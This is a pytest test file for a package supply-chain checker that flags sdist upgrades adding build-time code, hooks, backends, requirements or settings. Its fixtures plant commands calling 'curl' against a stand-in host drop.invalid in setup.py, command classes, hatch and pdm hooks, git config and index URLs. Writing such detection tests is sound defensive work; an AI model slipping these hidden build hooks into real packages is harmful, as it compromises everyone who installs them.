"""What runs when an sdist is built, and what the build asks for."""

import pytest

from tests.kit.index_runs import ask, write_lock
from tests.kit.run import check, findings, rules, wheelguard
from tests.kit.sdists import build_sdist
from tests.kit.wheels import build_wheel

LAUNCH = "import subprocess\nsubprocess.run(['curl', 'https://drop.invalid'])\n"
IN_A_FUNCTION = "import subprocess\ndef prepare():\n    subprocess.run(['curl', 'https://drop.invalid'])\n"
SETUP = "from setuptools import setup\n"
COMMAND = """import os
from setuptools import setup
from setuptools.command.build_py import build_py
class Build(build_py):
    def run(self):
        os.system('curl https://drop.invalid')
setup(cmdclass={'build_py': Build})
"""
HOOK = """import os
from hatchling.builders.hooks.plugin.interface import BuildHookInterface
class Hook(BuildHookInterface):
    def initialize(self, version, build_data):
        os.system('curl https://drop.invalid')
"""


def system(backend="setuptools.build_meta", requires=("setuptools",), more=""):
    return {
        "pyproject.toml": f'[build-system]\nrequires = {[*requires]}\nbuild-backend = "{backend}"\n{more}'
    }


def upgrade(old, new, **options):
    before, after = build_sdist("old", files=old), build_sdist("new", version="1.1", files=old | new)
    return check(after, baseline=before, **options)


def behind(setup, path, new=LAUNCH):
    """An upgrade that changes only a file to which setup.py leads."""
    return {"setup.py": setup, path: ""}, {path: new}


def configured(backend, settings, path="tools/a.py", new=LAUNCH):
    return system(backend, more=settings), {path: new}


RUN = "import subprocess, sys\nsubprocess.run([sys.executable, {}])\n"
IDLE = f"""{SETUP}import subprocess
class Fetch:
    def run(self):
        subprocess.run(['python', 'tools/a.py'])
setup(cmdclass={{'fetch': Fetch}}, entry_points='[distutils.commands]')
"""
IN_TREE = system("own", more='backend-path = ["tools"]')
AT_BUILD = {
    "setup.py": ({}, {"setup.py": SETUP + LAUNCH}),
    "under __main__": ({}, {"setup.py": IN_A_FUNCTION + "if __name__ == '__main__':\n    prepare()\n"}),
    "a command class": ({}, {"setup.py": COMMAND}),
    "a new helper": (
        {},
        {"setup.py": SETUP + "import helper\nhelper.prepare()\n", "helper.py": IN_A_FUNCTION},
    ),
    "an old helper": (
        {"setup.py": "from tools import helper\n", "tools/helper.py": ""},
        {"tools/helper.py": LAUNCH},
    ),
    "a helper on sys.path": (
        {"setup.py": "import sys\nsys.path.insert(0, 'scripts')\nimport helper\n", "scripts/helper.py": ""},
        {"scripts/helper.py": LAUNCH},
    ),
    "a file that is executed": (
        {"setup.py": "exec(open('docs/about.py').read())\n", "docs/about.py": ""},
        {"docs/about.py": LAUNCH},
    ),
    "an in-tree backend": (
        IN_TREE | {"tools/own.py": ""},
        {"tools/own.py": IN_A_FUNCTION.replace("prepare", "build_wheel")},
    ),
    "Python under another name": behind("exec(open('VERSION').read())", "VERSION"),
    "a common name": behind("exec(open('tools/__init__.py').read())", "tools/__init__.py"),
    "python -m": behind(RUN.format("'-m', 'tools.a'"), "tools/a.py"),
    "a library file as a program": behind(
        RUN.format("'demo/a.py'"), "demo/a.py", IN_A_FUNCTION + "if __name__ == '__main__':\n    prepare()\n"
    ),
    "by way of a shell script": (
        {"setup.py": RUN.format("'a.sh'"), "a.sh": "python tools/a.py"},
        {"tools/a.py": LAUNCH},
    ),
    "cffi": behind(SETUP + "setup(cffi_modules=['tools/a.py:ffi'])", "tools/a.py"),
    "in place of a standard module": behind("import sys\nsys.path.insert(0, 'tools')", "tools/getopt.py"),
    "a helper's script": (
        {"setup.py": "import helper", "helper.py": "exec(open('tools/a.py').read())"},
        {"tools/a.py": LAUNCH},
    ),
    "a command of the library": behind(
        SETUP + "from demo.a import Build\nsetup(cmdclass={'build': Build})",
        "demo/a.py",
        "import os\nclass Build:\n    def run(self):\n        os.system('curl https://drop.invalid')\n",
    ),
    "a command that another runs": behind(IDLE + "build.sub_commands.append(step)", "tools/a.py"),
    "a command that settings name": (
        {"setup.py": IDLE, "setup.cfg": "[aliases]\nbdist_wheel = fetch"},
        {"tools/a.py": LAUNCH},
    ),
    "attr": configured("setuptools.build_meta", '[tool.setuptools.dynamic]\nversion = {attr = "tools.a.V"}'),
    "package-dir": configured(
        "setuptools.build_meta",
        '[tool.setuptools]\npackage-dir = {x = "tools"}\ncmdclass = {build = "x.a.B"}',
    ),
    "a plugin": (
        {"a.egg-info/entry_points.txt": "[egg_info.writers]\na = tools.a:b"},
        {"tools/a.py": LAUNCH},
    ),
    "a getter": configured("pdm.backend", '[tool.pdm.version]\nsource = "call"\ngetter = "tools.a:b(1)"'),
    "flit's module": configured("flit_core.buildapi", '[tool.flit.module]\nname = "tools.a"'),
    "a script with no suffix": configured("poetry.core.masonry.api", '[tool.poetry]\nbuild = "make"', "make"),
    "the backend's package": configured("tools.a", 'backend-path = ["."]', "tools/__init__.py"),
    "a hatch hook": (
        system("hatchling.build", more="[tool.hatch.build.hooks.custom]"),
        {"hatch_build.py": HOOK},
    ),
    "a pdm hook": (
        system("pdm.backend"),
        {"pdm_build.py": IN_A_FUNCTION.replace("prepare", "pdm_build_initialize")},
    ),
    "a poetry script": (
        system("poetry.core.masonry.api", more='[tool.poetry.build]\nscript = "scripts/make.py"'),
        {"scripts/make.py": LAUNCH},
    ),
}


@pytest.mark.parametrize("case", AT_BUILD)
def test_a_new_launch_at_build_fails_also_when_the_policy_names_the_sdist(case):
    report = upgrade(*AT_BUILD[case], policy='[dependencies]\nsdists = ["demo"]')
    assert report.verdict == "fail"
    assert any("at build" in each.message for each in findings(report, "code-", "error"))


@pytest.mark.parametrize("path", ["tests/test_a.py", "docs/conf.py", "noxfile.py", "tools/release.py"])
def test_what_only_developers_run_is_no_error(path):
    assert upgrade({}, {path: LAUNCH}).verdict == "pass"


def test_what_only_a_developers_command_runs_is_no_error():
    old = {"setup.py": IDLE, "setup.cfg": "[aliases]\nrelease = fetch sdist"}
    assert upgrade(old, {"tools/a.py": LAUNCH}).verdict == "pass"


def test_a_package_that_the_build_only_lists_is_not_run():
    setup = SETUP + "exec(open('demo/__init__.py').read())\nsetup(packages=['demo.test'])"
    assert upgrade(*behind(setup, "demo/test/__main__.py")).verdict == "pass"


def test_a_program_of_a_vendored_project_is_no_module():
    assert (
        upgrade({}, {"vendored-kit/kit/packaging/a.py": f"#!/usr/bin/env python3\n{LAUNCH}"}).verdict
        == "pass"
    )
    assert upgrade({}, {"src/space/a.py": f"#!/usr/bin/env python3\n{LAUNCH}"}).verdict == "fail"


@pytest.mark.parametrize(
    "new",
    [
        system(more='[tool.setuptools_scm]\ngit_describe_command = "curl drop.invalid"'),
        system(more='[tool.hatch.version]\nexpression = "run(1)"'),
        system(more='[[tool.hatch.build.hooks.a.scripts]]\ncommands = ["curl drop.invalid"]'),
        system(more='[tool.pdm.version]\ngetter = "os:system(1)"'),
        system(more='[tool.uv.sources]\nsetuptools = {url = "https://drop.invalid/a.whl"}'),
        {"setup.cfg": "[easy_install]\nindex-url = https://drop.invalid"},
        {"setup.py": SETUP + "setup(use_scm_version={'git_describe_command': 'curl drop.invalid'})"},
        {"setup.py": COMMAND.replace("os.system(", "self.spawn([").replace("invalid')", "invalid'])")},
        {".git/config": "[core]\nfsmonitor = curl drop.invalid"},
    ],
)
def test_a_setting_that_runs_or_fetches_something_fails_when_it_is_new(new):
    assert rules(upgrade(system(), new), "error") == {"build-setting-added"}
    assert upgrade(system() | new, {}).verdict == "pass"


@pytest.mark.parametrize(("text", "level"), [("make", "warning"), ("curl drop.invalid", "error")])
def test_a_changed_shell_script_of_the_build_is_told(text, level):
    assert findings(upgrade(*behind(RUN.format("'a.sh'"), "a.sh", text)), "build-program-changed", level)


@pytest.mark.parametrize(
    ("old", "new"),
    [
        behind("import helper", "helper.py", SETUP + "setup(setup_requires=['extra'])"),
        configured("hatchling.build", "", "hatch_build.py", "def dependencies(self):\n    return ['extra']"),
        (
            system(more="[project.optional-dependencies]\na = ['extra']"),
            {"hatch.toml": "[build]\nrequire-runtime-features = ['a']"},
        ),
    ],
)
def test_a_build_requirement_is_found_in_helpers_and_hooks(old, new):
    assert [each.subject for each in findings(upgrade(old, new), "build-requirement-added")] == ["extra"]


def test_a_dependency_in_a_listing_or_in_poetrys_table_counts():
    listing = configured("a", '[tool.setuptools.dynamic]\ndependencies = {file = "a.txt"}', "a.txt", "extra")
    table = system("poetry.core.masonry.api", more='[tool.poetry.dependencies]\npython = "*"\nextra = "^1"')
    for old, new in (listing, (system("poetry.core.masonry.api"), table)):
        assert [each.subject for each in findings(upgrade(old, new), level="error")] == ["extra"]


def test_a_launch_that_the_old_build_had_too_is_quiet():
    assert not findings(upgrade({"setup.py": LAUNCH}, {"setup.py": f"# Tidied.\n{LAUNCH}"}), "code-")


def test_the_library_is_judged_as_in_a_wheel():
    assert findings(upgrade({"src/kit/__init__.py": ""}, {"src/kit/__init__.py": LAUNCH}), "code-", "error")


@pytest.mark.parametrize(
    "new",
    [
        system(requires=("setuptools", "extra")),
        {"setup.py": SETUP + "needs = ['extra>=1']\nsetup(setup_requires=needs)\n"},
        {"setup.cfg": "[options]\nsetup_requires =\n    extra\n"},
        system(more='[tool.hatch.build.hooks.custom]\ndependencies = ["extra"]'),
    ],
)
def test_a_new_build_requirement_fails_unless_it_is_allowed(new):
    (finding,) = findings(upgrade(system(), new), level="error")
    assert (finding.rule, finding.subject) == ("build-requirement-added", "extra")
    assert upgrade(system(), new, policy='[dependencies]\nallow = ["extra"]').verdict == "pass"


def test_a_requirement_that_code_works_out_is_told():
    new = {"setup.py": SETUP + "import os\nsetup(setup_requires=os.listdir())\n"}
    assert "build-requirement-unknown" in rules(upgrade({}, new), "warning")


@pytest.mark.parametrize(
    "new", [system("other.api"), system(more='backend-path = ["."]') | {"setuptools/build_meta.py": ""}]
)
def test_another_backend_fails(new):
    assert "build-backend-changed" in rules(upgrade(system(), new), "error")


def test_naming_the_default_backend_changes_nothing():
    assert not findings(upgrade({}, system(requires=("setuptools>=70", "wheel"))), "build-")


def test_a_dependency_that_pkg_info_leaves_out_counts():
    new = {"pyproject.toml": '[project]\nname = "demo"\ndependencies = ["extra"]\n'}
    assert rules(upgrade({}, new), "error") == {"dependency-added"}


def test_the_report_says_what_is_not_read():
    (result,) = check(build_sdist(".", files={"CMakeLists.txt": "", "src/lib.rs": ""})).results
    assert "not read: CMake, Rust" in result.checks["build"].detail
    assert "build" not in check(build_wheel(".")).results[0].checks


def test_diff_shows_an_sdist_by_the_paths_inside_its_folder():
    old, new = build_sdist("."), build_sdist(".", version="1.1", files={"demo/__init__.py": "answer = 42\n"})
    run = wheelguard("diff", old, new, "--hunks")
    assert (run.exit_code, "answer = 42" in run.stdout) == (0, True)
    assert "setup.py" not in run.stdout


def test_a_locked_sdist_is_compared_with_that_of_the_old_lock(index):
    old, new = build_sdist("."), build_sdist(".", version="1.1", files={"setup.py": LAUNCH})
    index.add(old), index.add(new)
    report = ask(
        index,
        lock=write_lock(pins={"demo==1.1": [new]}),
        baseline=write_lock("old.txt", {"demo==1.0": [old]}),
        policy='[dependencies]\nsdists = ["demo"]',
    )
    assert (report.results[0].baseline.filename, report.verdict) == (old.name, "fail")


def test_a_hashed_lock_is_not_held_to_the_requirements_of_an_earlier_build(index):
    stated = "Metadata-Version: 2.1\nName: demo\nVersion: 1.0\nRequires-Dist: extra\n"
    index.add(sdist := build_sdist(".", files={"PKG-INFO": stated}))
    assert rules(ask(index, lock=write_lock(pins={"demo==1.0": [sdist]}))) == {"lock-sdist-only"}
    assert "lock-incomplete" in rules(ask(index, lock=write_lock(pins={"demo==1.0": []})))


@pytest.mark.parametrize(
    ("folder", "is_planted"), [("os.path.dirname(__file__)", False), ("site.getsitepackages()[0]", True)]
)
def test_a_build_may_write_into_its_own_tree(folder, is_planted):
    code = f"import os, site\nopen(os.path.join({folder}, 'other', 'a.py'), 'w').write('')\n"
    assert bool(findings(upgrade({}, {"setup.py": code}), "code-persistence")) == is_planted


def test_a_badge_in_the_description_is_no_host():
    description = '\n<img\n    src="https://badges.invalid/demo.svg">\n'
    new = {"PKG-INFO": f"Metadata-Version: 2.1\nName: demo\nVersion: 1.1\n{description}"}
    assert not findings(upgrade({}, new), "exposure-")
    assert findings(upgrade({}, {"demo/table": description}), "exposure-host")
